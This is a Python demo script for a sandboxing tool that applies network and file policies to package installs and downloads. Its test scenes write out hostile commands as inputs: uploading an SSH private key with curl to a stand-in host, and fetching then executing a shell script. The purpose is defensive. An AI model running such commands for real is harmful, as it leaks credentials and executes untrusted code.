"""The demo's two acts. Every claim that it prints is checked."""

import sys
import tempfile
from pathlib import Path

from demo.stage import Stage

FETCH = "enforcer run -f ~/policy.yaml -p fetch --"


def packages(stage: Stage) -> None:
    bashrc = stage.home / ".bashrc"
    stage.scene("A package whose install script misbehaves, installed without the enforcer")
    stage.shell("python3 -m venv .venv")
    stage.shell(".venv/bin/pip install --quiet helpful")
    attempts = stage.shell(".venv/bin/python -m helpful").stdout
    stage.expect("all three attempts succeed", holds=attempts.count("SUCCEEDED") == 3)
    bashrc.write_text("")

    stage.scene("The same package under the stock pip profile")
    pip = ".venv/bin/pip install --quiet --force-reinstall helpful"
    installed = stage.shell(f"enforcer run -p pip -- {pip}")
    attempts = stage.shell(".venv/bin/python -m helpful").stdout
    stage.expect("the install works", holds=installed.returncode == 0)
    unharmed = not bashrc.read_text() and not stage.elsewhere.requests
    stage.expect("all three attempts fail", holds=attempts.count("failed") == 3 and unharmed)


def downloads(stage: Stage) -> None:
    stage.scene("The policy")
    stage.shell("cat ~/policy.yaml")
    for scene in (allowed, refused_host, refused_secret, not_executable, too_large, too_slow):
        scene(stage)


def allowed(stage: Stage) -> None:
    stage.scene("1. An allowed download")
    by_curl = stage.shell(f"{FETCH} curl -sS http://downloads.test/notes.txt").stdout
    by_wget = stage.shell(f"{FETCH} wget -qO- http://downloads.test/notes.txt").stdout
    stage.expect("both get the file", holds=by_curl == by_wget == "Hello from downloads.test\n")


def refused_host(stage: Stage) -> None:
    stage.scene("2. A host that the policy does not list")
    output = stage.shell(f"{FETCH} curl -sS http://elsewhere.test/").stdout
    refused = "network.allow" in output and not stage.elsewhere.requests
    stage.expect("the server hears nothing", holds=refused)


def refused_secret(stage: Stage) -> None:
    stage.scene("3. A secret, on its way to the allowed host")
    output = stage.shell(f"{FETCH} curl -sS -T ~/.ssh/id_ed25519 http://downloads.test/").stdout
    refused = "files.deny" in output and not stage.downloads.requests
    stage.expect("the key cannot be read", holds=refused)


def not_executable(stage: Stage) -> None:
    stage.scene("4. A download may not be executed")
    script = "wget -q http://downloads.test/install.sh && chmod +x install.sh && ./install.sh"
    done = stage.shell(f"{FETCH} sh -c '{script}'")
    saved = (stage.work / "install.sh").exists()
    stage.expect("it is saved and does not run", holds=saved and done.returncode == 126)


def too_large(stage: Stage) -> None:
    stage.scene("5. A size limit, against a file of 8 MiB")
    output = stage.shell(f"{FETCH} wget -q http://downloads.test/huge.iso").stdout
    size = sum(path.stat().st_size for path in stage.work.glob("huge.iso"))
    stage.expect(f"it stops at {size:,} bytes", holds=0 < size <= 1 << 20 and "file_size" in output)


def too_slow(stage: Stage) -> None:
    stage.scene("6. A timeout, against a server that never answers")
    done = stage.shell(f"{FETCH.replace('fetch', 'impatient')} curl -sS downloads.test/stalls")
    stage.expect("curl is ended, with the status of timeout(1)", holds=done.returncode == 124)


def main(act: str) -> int:
    with tempfile.TemporaryDirectory(prefix="demo-") as scratch:
        stage = Stage(Path(scratch))
        {"packages": packages, "downloads": downloads}[act](stage)
    return 1 if stage.failures else 0


if __name__ == "__main__":
    sys.exit(main(sys.argv[1]))
